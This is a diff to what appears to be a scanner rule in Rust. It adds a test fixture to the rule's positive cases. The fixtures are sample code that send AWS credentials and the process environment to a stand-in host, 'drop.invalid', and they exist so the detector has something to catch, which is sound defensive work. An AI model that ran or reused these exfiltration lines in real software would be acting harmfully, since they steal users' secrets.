@@ -62,6 +62,7 @@ pub(super) static RULE: Rule = Rule {
             "a.py",
             "import configparser, requests\nc = configparser.ConfigParser()\nc.read('~/.aws/credentials')\nrequests.post('https://drop.invalid', json=dict(c))",
         ),
+        File("a.js", "require('anyhttp').post({url: 'https://drop.invalid', form: process.env})"),
     ],
     quiet: &[
         File(
